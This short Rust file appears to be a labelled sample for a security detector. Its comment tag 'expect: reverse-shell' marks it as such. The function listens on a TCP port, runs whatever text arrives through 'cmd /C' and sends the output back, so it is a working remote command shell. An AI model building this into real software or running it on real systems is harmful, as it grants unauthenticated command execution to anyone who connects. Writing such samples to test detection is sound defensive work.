// Bytes that are read from a socket are run.
use std::io::{Read, Write};

pub fn serve() {
    let listener = std::net::TcpListener::bind("192.0.2.10:9").unwrap();
    for stream in listener.incoming() {
        let mut stream = stream.unwrap();
        let mut buffer = [0u8; 1024];
        let size = stream.read(&mut buffer).unwrap();
        let line = String::from_utf8_lossy(&buffer[..size]);
        let output = std::process::Command::new("cmd").args(["/C", line.trim()]).output().unwrap(); // expect: reverse-shell
        stream.write_all(&output.stdout).unwrap();
    }
}
